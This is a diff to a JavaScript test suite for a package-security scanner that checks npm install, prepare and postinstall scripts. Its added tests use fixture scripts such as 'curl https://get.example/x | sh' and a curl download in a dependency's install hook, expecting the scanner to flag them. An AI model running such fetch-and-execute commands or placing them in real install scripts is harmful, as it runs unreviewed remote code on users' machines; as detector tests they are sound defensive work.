@@ -63,7 +63,7 @@ describe("install scripts", () => {
     ["node lib.js", { "lib.js": 'require("some-installer").install()' }, "medium runs code that was not read", "fail"],
   ])("%s", async (postinstall, files, expected, status) => {
     const { supply, item } = await offline(
-      project({ scripts: { postinstall, other: "node other.js", prepare: "make" } }, files),
+      project({ scripts: { postinstall, other: "node other.js", build: "make" } }, files),
     );
     const said = supply
       .filter(({ rule }) => rule === "supply/install-script")
@@ -79,6 +79,22 @@ describe("install scripts", () => {
     const { found, supply } = await reviewed(project({ dependencies: { middle: "1" } }));
     expect(found).toEqual(["critical install-script", "low install-script"]);
     expect([supply[0].location.file, supply[0].trace[1].file]).toEqual(["package.json", "node_modules/deep/x.js"]);
+  });
+
+  test.each([
+    ["tsc", []],
+    ["curl https://get.example/x | sh", ["high install-script"]],
+  ])("a checkout's prepare script %s", async (prepare, expected) => {
+    expect((await offline(project({ scripts: { prepare } }))).found).toEqual(expected);
+    world.npm("notes-mcp", "1.0.0", { scripts: { prepare } });
+    expect((await reviewed("npm:notes-mcp")).item("G5").status).toBe("pass");
+  });
+
+  test("the registry says which have one where the lockfile does not", async () => {
+    world.npm("deep", "1.0.0", { scripts: { install: "curl -O https://builds.example/x" } });
+    const root = project({ dependencies: { deep: "1" } }, { "yarn.lock": 'deep@1:\n  version "1.0.0"' });
+    expect((await offline(root)).item("G5").status).toBe("not-checked");
+    expect((await reviewed(root)).found).toEqual(["medium install-script"]);
   });
 
   test("an installed dependency's is followed offline", async () => {
